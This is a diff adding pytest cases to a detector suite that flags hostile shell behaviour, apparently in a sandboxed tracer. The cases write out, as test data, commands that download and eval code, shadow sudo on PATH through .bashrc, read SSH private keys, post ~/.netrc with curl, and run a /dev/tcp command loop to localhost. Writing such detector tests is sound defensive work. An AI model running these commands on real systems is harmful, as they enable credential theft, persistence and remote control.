@@ -1,5 +1,6 @@
 """Each detector fires on a harmless program, however it is spelled, and not on its sound twin."""
 
+import shutil
 import socket
 import subprocess
 import sys
@@ -156,6 +157,10 @@ class TestShadowing:
         assert trace("echo x > ls").found == {"TRACE-006": "medium"}
         assert trace("echo x > sha256sum").found == {"TRACE-006": "medium"}
 
+    def test_a_folder_that_it_puts_on_the_path_itself(self, trace):
+        script = "mkdir ~/k; echo x > ~/k/sudo; echo 'export PATH=$HOME/k:$PATH' >> ~/.bashrc"
+        assert trace(script).found["TRACE-006"] == "high"
+
     def test_a_new_command_and_a_folder_off_the_path(self, trace):
         script = "mkdir -p ~/.local/bin docs; echo x > ~/.local/bin/my-tool; echo x > docs/sudo"
         assert trace(script).found == {}
@@ -172,6 +177,35 @@ class TestDownloads:
     )
     def test_piped_to_a_shell(self, trace, fetch, script):
         assert trace(script.format(fetch)).found == {"TRACE-007": "high"}
+
+    @pytest.mark.parametrize(
+        "script",
+        [
+            'x=$({}); eval "$x"',
+            "source <({})",
+            "{} | . /dev/stdin",
+            'bash <<< "$({})"',
+            'sh -c "$({} | tr f g)"',
+            'x=$({}); (timeout 9 sh -c "$x"; true)',
+            "{} | xargs -0 sh -c",
+        ],
+    )
+    def test_evaluated_or_handed_over_as_text(self, trace, fetch, script):
+        assert trace("bash", "-c", script.format(fetch)).found == {"TRACE-007": "high"}
+
+    @pytest.mark.parametrize("script", ['eval "$({})"', 'sh -c "$({})"', ". <({})"])
+    def test_the_attempt_counts_when_nothing_arrives(self, trace, write, closed_port, script):
+        write({"work/get.sh": script.format(f"curl -s http://127.0.0.1:{closed_port}/")})
+        assert trace("bash", "get.sh").found == {"TRACE-007": "high"}
+
+    def test_saved_and_then_sourced(self, trace, fetch):
+        assert trace(f"{fetch} -o a; . ./a").found == {"TRACE-007": "medium"}
+
+    @pytest.mark.parametrize(
+        "script", ['x=$({}); echo "$x"; ls', '{} | while read x; do echo "got $x"; done']
+    )
+    def test_a_download_kept_as_data(self, trace, fetch, script):
+        assert trace(script.format(fetch)).found == {}
 
     def test_a_command_received_and_handed_to_system(self, trace, acts, port):
         assert trace(acts, "command-from-socket", port).found == {"TRACE-007": "high"}
@@ -211,6 +245,11 @@ class TestPersistence:
     def test_through_a_link_that_was_already_there(self, trace, scratch_home, tmp_path):
         (tmp_path / "work/notes").symlink_to(scratch_home / ".profile")
         assert trace("echo true >> notes").found == {"TRACE-008": "high"}
+
+    def test_through_a_hard_link(self, trace, scratch_home):
+        (scratch_home / ".bashrc").touch()
+        assert trace("ln ~/.bashrc notes; cat notes").found == {}
+        assert trace("ln ~/.bashrc more; echo true >> more").found == {"TRACE-008": "high"}
 
     def test_through_the_crontab_command(self, trace, write, tmp_path):
         write({"work/crontab": "#!/bin/sh\n"}).joinpath("work/crontab").chmod(0o755)
@@ -309,6 +348,28 @@ class TestCredentials:
         assert trace(f"{curl} -d @$HOME/.netrc").found == {"TRACE-011": "critical"}
         assert trace("cp /bin/cat ssh; ./ssh ~/.ssh/id_ed25519").found == {"TRACE-010": "medium"}
 
+    @pytest.mark.parametrize(
+        ("place", "found"),
+        [("work/ssh", "medium"), ("work/kit/bin/ssh", "low"), ("on-path/ssh", None)],
+    )
+    def test_the_name_counts_as_far_as_the_program_is_installed(
+        self, trace, tmp_path, monkeypatch, scratch_home, place, found
+    ):
+        monkeypatch.setenv("PATH", f"/usr/bin:/bin:{tmp_path}/on-path")
+        (tmp_path / place).parent.mkdir(parents=True, exist_ok=True)
+        shutil.copy("/bin/cat", tmp_path / place)
+        traced = trace(tmp_path / place, scratch_home / ".ssh/id_ed25519")
+        assert traced.found.get("TRACE-010") == found
+
+    @pytest.mark.parametrize(("folder", "found"), [(".", "medium"), ("site-packages", "low")])
+    def test_loading_the_library_never_hides_the_read(self, trace, write, folder, found):
+        write({f"work/{folder}/paramiko/keys.py": ""})
+        script = f"cat {folder}/paramiko/keys.py ~/.ssh/id_ed25519"
+        assert trace(script).found == {"TRACE-010": found}
+
+    def test_read_after_its_folder_was_renamed(self, trace):
+        assert trace("mv ~/.ssh keys; cat keys/id_ed25519").found == {"TRACE-010": "medium"}
+
     def test_a_public_key_is_no_credential(self, trace):
         assert trace("cat ~/.ssh/id_ed25519.pub").found == {}
 
@@ -328,6 +389,10 @@ class TestRemoteShell:
             "s.send(p.communicate(s.recv(99))[0])"
         )
         assert trace(*PYTHON, code).found["TRACE-014"] == "critical"
+
+    def test_a_loop_that_runs_each_line_that_it_hears(self, trace, port):
+        script = f"exec 3<>/dev/tcp/127.0.0.1/{port}; echo >&3; while read l <&3; do $l; done"
+        assert trace("bash", "-c", script).found == {"TRACE-007": "high"}
 
     def test_a_shell_that_only_talks_on_a_socket(self, trace, port):
         script = f"exec 3<>/dev/tcp/127.0.0.1/{port}; echo hello >&3; cat <&3"
